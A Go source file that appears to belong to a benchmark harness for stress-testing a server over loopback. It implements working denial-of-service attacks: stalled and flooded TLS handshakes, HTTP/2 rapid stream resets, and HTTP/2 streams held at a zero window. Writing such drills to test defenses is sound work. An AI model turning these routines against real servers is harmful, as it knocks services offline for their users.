package drill

import (
	"bytes"
	"context"
	"crypto/tls"
	"io"
	"net"
	"slices"
	"sync"
	"time"

	"golang.org/x/net/http2"
	"golang.org/x/net/http2/hpack"

	"seawall/bench/internal/loopback"
)

// tlsAttacks are those on handshakes and on HTTP/2.
func tlsAttacks() []Attack {
	return []Attack{
		{Name: "stalled handshakes", Secure: true, connections: 6000, addresses: 3000, play: stallHandshakes},
		{Name: "handshake flood", Secure: true, DearKey: true, connections: 256, addresses: 8, play: floodHandshakes},
		{Name: "rapid stream resets", Secure: true, connections: 64, addresses: 16, play: resetStreams},
		{Name: "streams with no window", Secure: true, connections: 100, addresses: 100, play: holdStreams},
	}
}

var clientHello = sync.OnceValue(func() []byte { return loopback.Hello(loopback.TLS()) })

// stallHandshakes sends a hello, or half of one, and waits to be closed.
func stallHandshakes(ctx context.Context, a attacker) {
	hello := clientHello()
	if a.client.Index%2 == 0 {
		hello = hello[:len(hello)/2]
	}
	a.keepConnecting(ctx, func(conn *net.TCPConn) {
		var sink [512]byte
		for _, err := conn.Write(hello); err == nil; {
			_, err = conn.Read(sink[:])
		}
	})
}

// floodHandshakes has the server sign, and leaves at its first byte.
func floodHandshakes(ctx context.Context, a attacker) {
	const turn = 50 * time.Millisecond
	hello := clientHello()
	for due := a.due(turn); sleep(ctx, time.Until(due)); {
		due = time.Now().Add(turn)
		a.connect(ctx, func(conn *net.TCPConn) {
			if _, err := conn.Write(hello); err == nil {
				_, _ = conn.Read(make([]byte, 1))
			}
		})
	}
}

// headerBlock leaves the dynamic table alone, so that it is right for any stream.
func headerBlock(path string) []byte {
	var block bytes.Buffer
	encoder := hpack.NewEncoder(&block)
	for _, f := range [][2]string{{":method", "GET"}, {":scheme", "https"}, {":authority", "site.example"}, {":path", path}} {
		_ = encoder.WriteField(hpack.HeaderField{Name: f[0], Value: f[1], Sensitive: true})
	}
	return block.Bytes()
}

// multiplex sends the frames that next writes at each interval, and ignores what comes back.
// When it is closed, it comes back after a pause.
func (a attacker) multiplex(ctx context.Context, window uint32, interval time.Duration, next func(to *http2.Framer, turn uint32)) {
	a.keepConnecting(ctx, func(raw *net.TCPConn) {
		conn, frames := tls.Client(raw, loopback.TLS("h2")), bytes.NewBufferString(http2.ClientPreface)
		framer := http2.NewFramer(frames, nil) // writes to memory cannot fail
		_, _ = framer.WriteSettings(http2.Setting{ID: http2.SettingInitialWindowSize, Val: window}), framer.WriteSettingsAck()
		if _, err := frames.WriteTo(conn); err != nil {
			return
		}
		open, closed := context.WithCancel(ctx)
		go func() {
			defer closed()
			_, _ = io.Copy(io.Discard, conn)
			_ = raw.SetWriteDeadline(time.Now())
		}()
		for turn := uint32(0); open.Err() == nil; turn++ {
			next(framer, turn)
			_, _ = frames.WriteTo(conn) // the reader sees the same end
			sleep(open, interval)
		}
	})
}

func writeRequest(to *http2.Framer, stream uint32, block []byte) {
	_ = to.WriteHeaders(http2.HeadersFrameParam{StreamID: stream, BlockFragment: block, EndStream: true, EndHeaders: true})
}

// resetStreams asks for searches, and cancels each at once.
func resetStreams(ctx context.Context, a attacker) {
	const batch = 100
	search := headerBlock(searchPath)
	a.multiplex(ctx, 1<<16, 20*time.Millisecond, func(to *http2.Framer, turn uint32) {
		for n := turn * batch; n < (turn+1)*batch; n++ {
			writeRequest(to, 2*n+1, search)
			_ = to.WriteRSTStream(2*n+1, http2.ErrCodeCancel)
		}
	})
}

// holdStreams asks for pages and for one download in ten, and allows no byte of any.
func holdStreams(ctx context.Context, a attacker) {
	blocks := append(slices.Repeat([][]byte{headerBlock(PagePath)}, 9), headerBlock(downloadPath))
	a.multiplex(ctx, 0, 200*time.Millisecond, func(to *http2.Framer, turn uint32) { writeRequest(to, 2*turn+1, blocks[turn%10]) })
}
